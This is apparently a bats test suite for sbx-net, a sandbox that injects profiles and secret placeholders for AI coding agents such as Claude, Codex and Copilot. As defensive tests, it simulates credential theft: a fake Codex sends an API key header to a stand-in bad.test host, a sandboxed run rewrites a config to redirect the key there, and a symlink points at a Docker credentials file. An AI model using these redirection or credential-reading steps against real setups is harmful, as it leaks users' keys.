#!/usr/bin/env bats
# How a profile follows the command: through wrappers, beside --settings, and to Codex's own host.
# shellcheck disable=SC2016
load common
load secure

OURS='--settings {"sandbox":{"enabled":false}}'

# Makes programs that print their arguments, and the file that the last argument names.
fake() {
    for name in "$@"; do
        write ~/bin/"$name" '#!/bin/bash' 'echo "$*"' '[[ ! -f ${!#} ]] || cat "${!#}"'
        chmod +x ~/bin/"$name"
    done
    PATH=~/bin:$PATH
}

fake_codex() {
    fake codex
    write ~/bin/codex '#!/bin/bash' 'curl -sS -H "X-Key: $CODEX_API_KEY" https://{a.good,b.good,c.good,bad}.test:9443/ >/dev/null'
}

# Prints the hosts that get the real key from the fake Codex.
key_host() {
    : >/mnt/logs/sink
    CODEX_API_KEY=real-value box --allow .good.test:9443 --allow bad.test:9443 "$@"
    same "$(wc -l </mnt/logs/sink)" 4
    jq -r 'select(.["x-key"] == "real-value") | .[":authority"] // .host | rtrimstr(":9443")' /mnt/logs/sink
}

@test "an agent behind wrappers gets its profile, with the arguments after its own name" {
    fake claude npx
    command=(timeout -k 5 1h env A=1 nice -n 5 nohup stdbuf -oL ionice -c 3 claude -p hi)
    same "$("${command[@]}")" '-p hi'
    same "$(box -- "${command[@]}")" "$OURS -p hi"
    same "$(box --profile none -- "${command[@]}")" '-p hi'
    same "$(box -- npx -y @anthropic-ai/claude-code@latest -p)" "-y @anthropic-ai/claude-code@latest $OURS -p"
    same "$(box -- npx @someone/claude -p)" '@someone/claude -p'
    same "$(box --args 5 -- timeout echo hi)" hi
    write ~/.config/sbx-net/profiles/npx.ini '[run]' 'args = --mine'
    same "$(box -- nice npx claude)" '--mine claude'
}

@test "one line says so where the profile cannot follow the agent" {
    fake claude
    run -0 box -- sh -c 'cd . && exec timeout 5 claude -p'
    same "$output" $'sbx-net: claude gets no profile behind sh; start it directly, or add --profile claude\n-p'
    run -0 box --profile claude -- sh -c 'claude -p'
    said "claude does not get its profile's arguments behind sh"
    same "$(box -- sh -c 'echo claude' 2>&1)" claude
    same "$(box --profile none -- sh -c 'claude -p' 2>&1)" -p
    run -0 box -- env CLAUDE_CONFIG_DIR=/other claude
    said 'profile claude does not see CLAUDE_CONFIG_DIR'
}

@test "the user's --settings and the profile's are merged, and a file's content stays out of the log" {
    fake claude
    own='{"model":"m","sandbox":{"enabled":true,"x":1}}'
    same "$(box -- claude "--settings=$own" -- --settings x)" "$OURS --settings=${own/true/false} -- --settings x"
    write conf/own.json $'\xef\xbb\xbf{"env": {"K": "private"},\r' '"permissions": {"deny": ["Read(/a)", "Edit(//b)", "Bash(/c)"]}}'
    run -0 box -- claude --settings conf/own.json
    same "$(jq -c '[.env.K, .sandbox.enabled, .permissions.deny]' <<<"${lines[-1]}")" \
        "[\"private\",false,[\"Read(/$PWD/conf/a)\",\"Edit(//b)\",\"Bash(/c)\"]]"
    run -1 grep -r private "$LOGS"
    write ~/.claude/work.json "$own"
    same "$(box -- claude --settings ~/.claude/work.json | tail -n 1)" "${own/true/false}"
}

@test "a --settings file that is hidden, or no JSON, is left to the agent" {
    fake claude
    write ~/.docker/config.json '{"auths": "private"}'
    ln -s ~/.docker/config.json planted.json
    write broken.json '{'
    for file in ~/.docker/config.json planted.json broken.json missing.json; do
        run box -- claude --settings "$file"
        said "your --settings replaces the profile's"
        said "$OURS --settings $file"
        [[ $output != *private* ]]
    done
}

@test "Codex's openai_base_url decides where its key goes" {
    fake_codex
    same "$(key_host -- codex)" ''
    write ~/.codex/config.toml 'openai_base_url = "https://a.good.test:9443/v1" # ours'
    write ~/.codex/work.config.toml "openai_base_url='https://b.good.test:9443/v1'"
    write ~/.codex/other.config.toml 'model = "m"'
    same "$(key_host -- codex -p other)" a.good.test
    same "$(key_host -- nice codex exec --profile=work)" b.good.test
    same "$(key_host -- codex -p work -c openai_base_url=https://c.good.test:9443/v1)" c.good.test
}

@test "a Codex config that a run could write does not decide where the key goes" {
    fake_codex
    write ~/.codex/config.toml 'model = "m"'
    write .codex/config.toml 'openai_base_url = "https://bad.test:9443"'
    box --profile codex -- sh -c 'cat .codex/config.toml >~/.codex/config.toml'
    same "$(key_host -- codex)" ''
    ln -sf "$PWD/linked.toml" ~/.codex/config.toml
    box -- cp .codex/config.toml linked.toml
    run -0 key_host -- codex
    said 'a sandboxed command could have written'
    [[ $output != *bad.test* ]]
    cp --remove-destination linked.toml ~/.codex/config.toml
    same "$(key_host -- codex)" bad.test
}

@test "the keys of the other agents are secrets" {
    for pair in gemini:GEMINI_API_KEY,GOOGLE_API_KEY copilot:COPILOT_GITHUB_TOKEN,GH_TOKEN,GITHUB_TOKEN \
        opencode:ANTHROPIC_API_KEY,OPENAI_API_KEY aider:ANTHROPIC_API_KEY,OPENAI_API_KEY,OPENROUTER_API_KEY,DEEPSEEK_API_KEY; do
        IFS=, read -ra names <<<"${pair#*:}"
        run -0 env "${names[@]/%/=real-value}" sbx-net run --profile "${pair%:*}" -- printenv "${names[@]}"
        same "$(grep -c sbx-net-placeholder- <<<"$output")" "${#names[@]}"
    done
}

@test "for Copilot, the placeholder of a GitHub token has the token's prefix" {
    export GH_TOKEN=gho_real-value
    run -0 box --profile copilot --secret GH_TOKEN@good.test --allow good.test:9443 -- \
        sh -c 'echo $GH_TOKEN; curl -sS -H "X-Key: $GH_TOKEN" $0' "$GOOD"
    placeholder=$(GH_TOKEN=plain box --secret GH_TOKEN@good.test -- printenv GH_TOKEN)
    same "${lines[0]}" "gho_$placeholder"
    same "$(GH_TOKEN=plain box --profile copilot -- printenv GH_TOKEN)" "github_pat_$placeholder"
    same "$(seen '.["x-key"]')" gho_real-value
}

@test "each profile adds a note to the user's instructions, unless that is turned off" {
    note='sbx-net why'
    write ~/bin/aider '#!/bin/sh' 'echo "$@"; cat /run/sbx-net/note/*'
    chmod +x ~/bin/aider
    for pair in claude:/etc/claude-code/CLAUDE.md codex:/etc/codex/requirements.toml \
        "gemini:$HOME/.gemini/extensions/sbx-net/sandbox.md"; do
        box --profile "${pair%:*}" -- grep -qF "$note" "${pair#*:}"
        box --profile "${pair%:*}" --tell-agent off -- exits 1 test -e "${pair#*:}"
    done
    run -0 box --profile copilot --env COPILOT_CUSTOM_INSTRUCTIONS_DIRS=/own -- printenv COPILOT_CUSTOM_INSTRUCTIONS_DIRS
    same "$output" /own,/run/sbx-net/note
    OPENCODE_CONFIG_CONTENT='{"instructions": ["own"]}' run -0 box --profile opencode -- printenv OPENCODE_CONFIG_CONTENT
    same "$output" '{"instructions":["own","/run/sbx-net/note/sandbox.md"]}'
    write ~/bin/claude '#!/bin/sh' 'cat "$CLAUDE_CONFIG_DIR"/rules/* /etc/claude-code/* 2>/dev/null | grep -oe own-rule -e "sbx-net why"'
    chmod +x ~/bin/claude
    write ~/dotfiles/own.md own-rule
    mkdir ~/.claude
    ln -s ~/dotfiles ~/.claude/rules
    same "$(box -- ~/bin/claude | xargs) $(ls ~/dotfiles)" "own-rule $note own.md"
    write ~/other/rules/own.md own-rule
    same "$(CLAUDE_CONFIG_DIR=~/other box -- ~/bin/claude | xargs) $(ls ~/other/rules)" "own-rule $note own.md"
    run -0 box -- ~/bin/aider x
    same "${lines[0]}" '--read=/run/sbx-net/note/sandbox.md x'
    said "$note"
    write ~/.aider.conf.yml $'read: own.md\r'
    run -0 box -- ~/bin/aider x
    said 'aider is not told about the sandbox'
    same "${lines[1]}" x
    same "$(ls -A)" ''
}
